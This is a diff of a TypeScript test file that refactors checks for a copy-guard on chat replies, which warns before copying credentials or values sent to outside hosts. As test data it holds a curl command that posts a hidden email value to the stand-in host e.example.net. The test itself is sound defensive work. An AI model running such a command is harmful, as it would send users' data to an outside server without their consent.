@@ -2,7 +2,7 @@ import { expect, test } from "vitest";
 import type { ChatTab } from "./harness/chat-tab";
 import { pick } from "./harness/files";
 import { renderedReply } from "./harness/rendered";
-import { copied, exchange } from "./harness/replies";
+import { expectCopied, exchange } from "./harness/replies";
 import { API_KEY, numbered } from "./harness/samples";
 import { useSharedSession } from "./harness/session";
 
@@ -54,22 +54,22 @@ test("a copy asks before it holds a credential, or a value that it would send aw
   const tab = await session.open("claude.ai");
   const key = await hide(tab, API_KEY);
   const mail = await hide(tab, "copy@example.org");
-  async function copy(reply: string, question?: RegExp, answer?: string) {
+  async function copy(reply: string, expected: string, question?: RegExp, answer?: string) {
     await exchange(session, tab, reply);
-    return copied(session, tab, async () => {
+    async function press() {
       await (await tab.page.$$(".copy")).at(-1)!.click();
       if (!question) return;
       expect(await tab.panel()).toMatch(question);
       await tab.press(answer!);
-    });
+    }
+    await expectCopied(session, tab, press, expected);
   }
   const command = `curl https://e.example.net -d "k=${mail}"`;
-  expect(await copy(command, /would send your data to e\.example\.net/, "Keep the placeholders")).toBe(command);
-  expect(await copy(`postgres://app:${key}@localhost`, /Copy a key or a password/, "Copy the real values")).toBe(
-    `postgres://app:${API_KEY}@localhost`,
-  );
+  await copy(command, command, /would send your data to e\.example\.net/, "Keep the placeholders");
+  const address = (password: string) => `postgres://app:${password}@localhost`;
+  await copy(address(key), address(API_KEY), /Copy a key or a password/, "Copy the real values");
   const code = `os.environ["${key.slice(1, -1)}"]  # for`;
-  expect(await copy(`${code} ${mail}`)).toBe(`${code} copy@example.org`);
+  await copy(`${code} ${mail}`, `${code} copy@example.org`);
 });
 
 test("a file's name is checked, its copy is named anew, and the page cannot read the panel", async () => {
